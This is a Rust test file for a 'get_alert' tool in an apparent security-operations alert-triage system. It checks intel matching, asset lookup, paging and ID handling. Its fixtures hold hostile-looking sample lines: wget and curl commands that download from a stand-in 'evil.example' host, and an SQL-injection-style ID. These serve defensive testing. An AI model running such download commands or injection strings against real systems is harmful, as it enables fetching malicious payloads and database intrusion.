//! `get_alert`.

use serde_json::json;
use soc_core::record::{Alert, Classification, Identity, Key};

use crate::support::{Soc, alerts, column, intel, joined, small_soc};

#[test]
fn an_alert_comes_with_what_is_needed_to_judge_it() {
    let mut records = small_soc();
    records.extend(alerts(json!([
        {"id": "B-1", "timestamp": "2025-03-10T08:50:00Z", "host": "WKS-1"},
        {"id": "B-2", "timestamp": "2025-03-10T09:05:00Z", "host": "wks-1", "user": "CORP\\clerk"},
        {"id": "B-3", "timestamp": "2025-03-10T10:30:00Z", "host": "fs-1", "user": "corp\\clerk", "title": "Encoded PowerShell"},
    ])));
    let answer = Soc::of(records).answer("get_alert", json!({"id": "A-2"}));
    assert_eq!(
        answer["alert"]["description"],
        "ran C:\\Users\\x.ps1; wget hxxp://evil.example/a.sh *"
    );
    assert_eq!(answer["fields"][0], json!({"name": "title", "value": "Encoded PowerShell"}));
    assert_eq!(
        [&answer["intel"][0]["ioc"], &answer["intel"][0]["classification"]],
        ["evil.example", "malicious"]
    );
    assert_eq!(
        [&answer["asset"]["criticality"], &answer["asset"]["matched_by"]],
        ["MEDIUM", "name"]
    );
    assert_eq!(column(&answer["incidents"], "id"), json!(["INC-1"]));
    assert_eq!(column(&answer["nearby"], "total"), json!([2, 1]));
    assert_eq!(column(&answer["nearby"][0]["alerts"], "id"), json!(["B-2", "B-1"]));
    assert_eq!([&answer["rule"]["count"], &answer["rule"]["hosts"]], [2, 2]);
}

#[test]
fn an_asset_under_another_spelling_is_marked_as_likely() {
    assert_eq!(
        Soc::of(small_soc()).answer("get_alert", json!({"id": "A-3"}))["asset"]["matched_by"],
        "likely_name"
    );
}

#[test]
fn an_unknown_id_is_not_found_and_not_repeated() {
    let answer = Soc::of(small_soc()).answer("get_alert", json!({"id": "zq7' OR 1=1"}));
    assert_eq!(answer["found"], false);
    assert!(!answer.to_string().contains("zq7"));
}

#[test]
fn an_original_id_works_unless_it_fits_several() {
    let made = |original, part: &str| {
        let mut alert =
            Alert::with_identity(Identity::hashed("ocsf", Some(original), Key::of([part])));
        alert.title = Some(part.into());
        alert
    };
    let soc = Soc::of([made("arn:a/b c", "one"), made("twin", "two"), made("twin", "three")]);
    assert_eq!(soc.answer("get_alert", json!({"id": "arn:a/b c"}))["alert"]["title"], "one");
    let answer = soc.answer("get_alert", json!({"id": "twin"}));
    assert_eq!(
        (&answer["found"], answer["candidates"].as_array().unwrap().len()),
        (&json!(false), 2)
    );
    for candidate in answer["candidates"].as_array().unwrap() {
        assert_eq!(
            soc.answer("get_alert", json!({"id": candidate["id"]}))["alert"]["title"],
            candidate["title"]
        );
    }
}

#[test]
fn a_large_record_is_paged_and_loses_nothing() {
    let mut alert = Alert::new("A-1");
    let values: Vec<String> =
        (0..900).map(|n| if n == 400 { "é\"".repeat(20_000) } else { format!("v{n}") }).collect();
    for value in &values {
        alert.fields.push("field", value, true);
    }
    let pages = Soc::of([alert]).pages("get_alert", json!({"id": "A-1"}));
    let parts = column(&joined(&pages, "fields"), "value");
    let text: String =
        parts.as_array().unwrap().iter().map(|part| part.as_str().unwrap()).collect();
    assert_eq!(text.replace("⟦…cut⟧⟦cut…⟧", ""), values.concat());
    assert_eq!(pages[0]["fields_total"], 900);
}

#[test]
fn a_listed_indicator_is_found_in_any_field() {
    let mut records = small_soc();
    let description = "curl http://cdn.evil.example/a -o good.example";
    records.extend(alerts(json!([{"id": "B-1", "description": description}])));
    records.push(intel("good.example", Classification::Clean).into());
    let answer = Soc::of(records).answer("get_alert", json!({"id": "B-1"}));
    assert_eq!(
        column(&answer["intel"], "ioc"),
        json!(["hxxp://cdn.evil.example/a", "cdn.evil.example"])
    );
}
